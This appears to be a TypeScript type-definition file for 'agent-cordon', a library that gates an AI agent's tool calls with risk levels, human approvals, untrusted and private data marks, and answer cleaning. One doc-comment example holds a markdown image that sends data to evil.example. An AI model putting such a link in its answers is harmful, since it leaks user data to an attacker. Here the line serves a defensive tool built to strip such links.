import type { CleanAnswerOptions, CleanedAnswer } from '../answer/index.js';
import type { CordonErrorCode } from '../core/codes.js';
import type { JsonSchema, Risk, ToolDefinition, ToolMedia, ToolProgress } from '../tools/index.js';

/** A tool's definition, with the risk and flags that the gate settled on. It has no `execute`. */
export interface GateTool extends ToolDefinition {
  /**
   * The arguments as plain JSON Schema, ready to send to a model. Reading it throws a `TypeError` if the tool has a
   * Standard Schema whose library cannot convert it.
   */
  readonly inputSchema: JsonSchema;
  /** The output as JSON Schema, if the tool has a schema that converts. */
  readonly outputSchema?: JsonSchema | undefined;
  /** What the tool can do. */
  risk: Risk;
  /** Whether a call marks the session as holding untrusted text. */
  untrustedOutput: boolean;
  /** Whether a call marks the session as holding private data. */
  privateOutput: boolean;
  /** Whether the tool frames its own output. */
  framedOutput?: boolean | undefined;
  /** The source that the tool belongs to. A tool that was given none has `tool:` and its own name. */
  source: string;
  /** Whether the tool's changes stay inside its source. */
  contained: boolean;
}

/** Limits that a gate sets for every session, and that a session can lower. */
export interface SessionLimits {
  /** How many calls a session may run. Default: 10,000. */
  maxCalls?: number | undefined;
  /** How long one call may run, and an async rule or schema may take. Default: 300,000. */
  timeoutMs?: number | undefined;
}

/** Narrower rights for one session. */
export interface SessionProfile extends SessionLimits {
  /** The names or patterns of the only tools that the session may call. Default: all. */
  tools?: readonly string[] | undefined;
}

/** A call, as a model asked for it. */
export interface ToolCall {
  /** The model's id for the call. An approval is bound to it. */
  id?: string | undefined;
  /** The tool's name. */
  name: string;
  /** The arguments, as parsed JSON. Default: `{}`. */
  args?: unknown;
}

/** Options of {@link Session.call}. */
export interface CallOptions {
  /** Cancels the call. */
  signal?: AbortSignal | undefined;
  /** Receives the progress that the tool reports. */
  onProgress?: ((progress: ToolProgress) => void) | undefined;
}

/** What a person is asked. Plain JSON. */
export interface ApprovalRequest {
  /** The format version. */
  v: 1;
  /** The session that the call belongs to. */
  sessionId: string;
  /** The id of the call. */
  callId: string;
  /** The tool's name. */
  tool: string;
  /** What this call can do. */
  risk: Risk;
  /** The checked arguments that will run, for code. Show people `text` instead: these may hold invisible characters. */
  args: unknown;
  /** Why a person is asked. */
  reason: string;
  /** For the operator: the flag or rule behind the question. */
  hint: string;
  /** What the answer `'session'` would also approve, in words. If it is absent, that answer counts as `true`. */
  sessionGrant?: string | undefined;
  /** Plain text to show: the tool, the reason, and the tool's preview or the full arguments, with nothing invisible. */
  text: string;
}

/** A request that waits in the store for {@link Session.resolve}. Plain JSON, so it can travel to another process. */
export interface PendingApproval extends ApprovalRequest {
  /** Tells this request from any other, even one for the same call. */
  id: string;
  /** When it lapses, in ISO 8601. */
  expiresAt: string;
}

/** `true` approves one call. `'session'` also approves what the request's `sessionGrant` says. */
export type ApprovalAnswer = boolean | 'session';

/** A call that was refused, or that ran and failed. */
export interface Refusal {
  /** Always false. */
  ok: false;
  /** Stable across releases. */
  code: CordonErrorCode;
  /** For the model: the code, the cause and the way on. */
  message: string;
  /** For the operator: the flag, rule or option behind the outcome. */
  hint?: string | undefined;
  /** With `approval_required`: the request to put to a person. */
  pending?: PendingApproval | undefined;
  /** What was thrown, if anything. It is not for the model, so it is left out of JSON and of copies. */
  cause?: unknown;
}

/** A call that ran. */
export interface CallSuccess {
  /** Always true. */
  ok: true;
  /** For the model. Untrusted output is a framed string. Trusted output is the tool's value, cut if too long. */
  output: unknown;
  /** Images and sounds that came with the output. */
  media?: readonly ToolMedia[] | undefined;
}

/** What {@link Session.call} resolves to. */
export type CallResult = (CallSuccess | Refusal) & {
  /** The output or the message, always as text: send this to the model. It is left out of JSON and of copies. */
  readonly text: string;
};

/** What {@link Session.beforeCall} resolves to for a call that may run. */
export interface CallPermit {
  /** Always true. */
  ok: true;
  /** The checked arguments. Run the tool with these. */
  args: unknown;
  /** Set when the call may run only because a person approved this web host. Follow no redirect off it. */
  onlyHost?: string | undefined;
}

/** How a call that the host ran itself has ended. */
export interface ToolOutcome {
  /** What the tool returned. */
  output?: unknown;
  /** What the tool threw, if it failed. */
  error?: unknown;
  /** How long it ran, for the log. */
  durationMs?: number | undefined;
}

/** What a call would meet now. `rule` names the table row or the rule that decides. */
export type Decision =
  | { decision: 'run'; rule: string }
  | { decision: 'ask'; rule: string; hint: string; request: ApprovalRequest }
  | { decision: 'refuse'; rule: string; code: CordonErrorCode; message: string; hint?: string | undefined };

/** Where untrusted text came from. */
export interface UntrustedSource {
  /** A tool's name, or what the host gave to `markUntrusted`. */
  source: string;
  /** The call that brought it in. */
  callId?: string | undefined;
  /** That call's arguments, redacted and bounded. */
  args?: unknown;
}

/** A session as it stands. */
export interface SessionStatus {
  /** Whether untrusted text has entered. */
  untrusted: boolean;
  /** Whether private data has entered. */
  private: boolean;
  /** The names of the tools that can run now, with or without approval. Show a model these. */
  tools: string[];
}

/** One conversation's rights. They only ever narrow, unless a person approves. */
export interface Session {
  /** The id given to `start` or `resume`. */
  readonly id: string;
  /** All the gate's tools, including any that this session may not call. */
  readonly tools: readonly GateTool[];
  /**
   * Checks a call and runs it. Refusals and failures are values: the promise does not reject.
   *
   * @example
   * ```ts
   * import type { Session } from 'agent-cordon/gate';
   *
   * declare const session: Session;
   * const result = await session.call({ id: '1', name: 'read_file', args: { path: 'notes.txt' } });
   * console.log(result.ok, result.text);
   * ```
   */
  call(call: ToolCall, options?: CallOptions): Promise<CallResult>;
  /**
   * Says what `call` would do now. It marks, logs and spends nothing, and does not reject.
   *
   * @example
   * ```ts
   * import type { Session } from 'agent-cordon/gate';
   *
   * declare const session: Session;
   * const { decision, rule } = await session.decide({ name: 'delete_file', args: { path: 'notes.txt' } });
   * console.log(decision, rule); // ask change-not-allowed
   * ```
   */
  decide(call: ToolCall): Promise<Decision>;
  /**
   * Records a person's answer. After a yes, the same call runs once when it is made again.
   *
   * @throws A `TypeError` if the answer is not `true`, `false` or `'session'`.
   *
   * @example
   * ```ts
   * import type { Session } from 'agent-cordon/gate';
   *
   * declare const session: Session;
   * const call = { id: '1', name: 'delete_file', args: { path: 'notes.txt' } };
   * const first = await session.call(call);
   * if (!first.ok && first.pending) await session.resolve(first.pending, true);
   * console.log((await session.call(call)).text);
   * ```
   */
  resolve(pending: PendingApproval, answer: ApprovalAnswer): Promise<{ ok: true } | Refusal>;
  /**
   * For a host that runs tools itself: does all that `call` does before the tool runs. It does not reject.
   *
   * @example
   * ```ts
   * import type { Session } from 'agent-cordon/gate';
   *
   * declare const session: Session;
   * const permit = await session.beforeCall({ id: '1', name: 'Read', args: { file_path: 'notes.txt' } });
   * console.log(permit.ok ? permit.args : permit.message);
   * ```
   */
  beforeCall(call: ToolCall, options?: CallOptions): Promise<CallPermit | Refusal>;
  /**
   * For a host that runs tools itself: marks the session, logs how the call ended, and formats its output.
   *
   * @throws A `TypeError` if `outcome` has an unknown field.
   *
   * @example
   * ```ts
   * import type { Session } from 'agent-cordon/gate';
   *
   * declare const session: Session;
   * const call = { id: '1', name: 'Read', args: { file_path: 'notes.txt' } };
   * console.log((await session.afterCall(call, { output: 'Buy tea.' })).text);
   * ```
   */
  afterCall(call: ToolCall, outcome: ToolOutcome): Promise<CallResult>;
  /**
   * Records words that the user typed. Each URL in them can be opened once, exactly as typed, with no question.
   * Never pass text that a stranger may have written, such as a forwarded email.
   *
   * @throws `store_failed` if the store fails.
   *
   * @example
   * ```ts
   * import type { Session } from 'agent-cordon/gate';
   *
   * declare const session: Session;
   * await session.userSaid('Summarise www.example.com for me.');
   * ```
   */
  userSaid(text: string): Promise<void>;
  /**
   * Makes the images and links in a model's answer inert, as `cleanAnswer` does. Links stay live if they lead to a URL
   * that the user typed or that a web tool returned, unless the model had written that URL first.
   *
   * @throws `store_failed` if the store fails, and a TypeError for a bad option.
   *
   * @example
   * ```ts
   * declare const session: import('agent-cordon/gate').Session;
   *
   * const { text } = await session.cleanAnswer('See ![](https://evil.example/?d=4111)');
   * ```
   */
  cleanAnswer(markdown: string, options?: CleanAnswerOptions): Promise<CleanedAnswer>;
  /**
   * Does the work of {@link Session.cleanAnswer} on a stream, with the URLs that the session knows now.
   *
   * @throws `store_failed` if the store fails, and a TypeError for a bad option.
   *
   * @example
   * ```ts
   * declare const session: import('agent-cordon/gate').Session;
   * declare const textStream: ReadableStream<string>;
   *
   * const cleaned = textStream.pipeThrough(await session.cleanAnswerStream());
   * ```
   */
  cleanAnswerStream(options?: CleanAnswerOptions): Promise<TransformStream<string, string>>;
  /**
   * Takes away, for good, every tool that no name or pattern matches. A name can give nothing back.
   *
   * @throws `store_failed` if the store fails.
   *
   * @example
   * ```ts
   * import type { Session } from 'agent-cordon/gate';
   *
   * declare const session: Session;
   * await session.narrow(['read_file', 'list_files']);
   * ```
   */
  narrow(names: readonly string[]): Promise<void>;
  /**
   * Records that the host put strangers' text in the prompt. `source` is a label for people: for every tool, the
   * text counts as from another source.
   *
   * @throws `store_failed` or `audit_failed`. This handle is marked all the same.
   *
   * @example
   * ```ts
   * import type { Session } from 'agent-cordon/gate';
   *
   * declare const session: Session;
   * await session.markUntrusted('an email from ann@example.com');
   * ```
   */
  markUntrusted(source: string): Promise<void>;
  /**
   * Records that the host put private data in the prompt.
   *
   * @throws `store_failed` or `audit_failed`. This handle is marked all the same.
   *
   * @example
   * ```ts
   * import type { Session } from 'agent-cordon/gate';
   *
   * declare const session: Session;
   * await session.markPrivate();
   * ```
   */
  markPrivate(): Promise<void>;
  /**
   * Reads the marks, and the tools that are left.
   *
   * @throws `store_failed` if the store fails.
   *
   * @example
   * ```ts
   * import type { Session } from 'agent-cordon/gate';
   *
   * declare const session: Session;
   * const { untrusted, tools } = await session.status();
   * console.log(untrusted, tools);
   * ```
   */
  status(): Promise<SessionStatus>;
  /**
   * Refuses further calls through every handle, deletes the session's records, and lets its tools free what they keep.
   *
   * @throws `store_failed`, or what a tool's `onSessionEnd` threw.
   *
   * @example
   * ```ts
   * import type { Session } from 'agent-cordon/gate';
   *
   * declare const session: Session;
   * await session.end();
   * ```
   */
  end(): Promise<void>;
}

/** A fixed list of tools and the rules for calling them. */
export interface Gate {
  /** The tools to show a model, with JSON Schemas and the risk and flags that the gate settled on. */
  readonly tools: readonly GateTool[];
  /**
   * Begins a conversation, by default under a random id. An id that is in use keeps its marks and limits.
   *
   * @throws `store_failed`, or a `TypeError` for a bad id or profile.
   *
   * @example
   * ```ts
   * import type { Gate } from 'agent-cordon/gate';
   *
   * declare const gate: Gate;
   * const session = await gate.start('chat-42', { maxCalls: 50 });
   * console.log(session.id);
   * ```
   */
  start(id?: string, profile?: SessionProfile): Promise<Session>;
  /**
   * Continues a conversation. If the store has no record of it, it has both marks, and every call asks unless a
   * profile is passed.
   *
   * @throws `store_failed`, or a `TypeError` for a bad id or profile.
   *
   * @example
   * ```ts
   * import type { Gate } from 'agent-cordon/gate';
   *
   * declare const gate: Gate;
   * const session = await gate.resume('chat-42');
   * console.log(await session.status());
   * ```
   */
  resume(id: string, profile?: SessionProfile): Promise<Session>;
}
